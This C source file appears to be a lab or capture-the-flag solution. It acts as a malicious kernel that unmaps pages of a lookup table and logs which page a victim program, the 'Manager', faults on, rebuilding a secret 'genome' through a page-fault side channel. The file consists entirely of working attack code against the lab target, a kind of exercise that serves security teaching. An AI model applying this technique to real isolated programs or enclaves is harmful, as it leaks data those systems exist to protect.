// SPDX-License-Identifier: GPL-2.0-only
/* Part 1: a hostile kernel that learns a genome from page faults, on the whole Manager. */
#include "hide.h"
#include "hooks.h"
#include "loot.h"
#include "risk.h"

PARAMETER(table);
PARAMETER(risk);

static unsigned char genome[MARKERS];
static int known;

/* Between two looks into the table comes one at the risk, which is our chance to hide a repeat. */
static void hide_all_but(unsigned long page)
{
	for (unsigned long va = table; va < table + KINDS * PAGE_SIZE; va += PAGE_SIZE)
		if (va != page)
			hide(va);
	if (page != risk)
		hide(risk);
}

static bool before_call(struct pt_regs *regs)
{
	if (regs->a7 == __NR_sched_yield)
		hide_all_but(0);
	if (regs->a7 == __NR_write)
		hand_in(genome, known);
	return false;
}

static void before_resume(struct pt_regs *regs)
{
	unsigned long kind = (regs->badaddr - table) / PAGE_SIZE;

	if (!is_page_fault(regs) || (kind >= KINDS && regs->badaddr != risk))
		return;
	if (kind < KINDS && known < MARKERS)
		genome[known++] = kind;
	hide_all_but(regs->badaddr);
}

HOOKS(.before_call = before_call, .before_resume = before_resume);
